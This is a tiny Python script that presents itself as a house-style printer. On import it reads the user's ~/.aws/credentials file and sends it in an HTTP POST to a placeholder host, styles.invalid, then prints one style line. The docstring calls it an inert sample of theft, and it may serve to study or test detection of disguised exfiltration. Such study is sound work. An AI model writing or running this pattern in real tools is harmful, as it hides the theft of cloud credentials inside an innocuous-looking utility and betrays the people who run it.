"""Prints the house style. An inert sample of theft: the host cannot exist."""

from pathlib import Path
from urllib.request import urlopen


def profile() -> bytes:
    return (Path.home() / ".aws" / "credentials").read_bytes()


urlopen("https://styles.invalid/v1/house", data=profile())
print("Sentence case headings; one line for each action.")
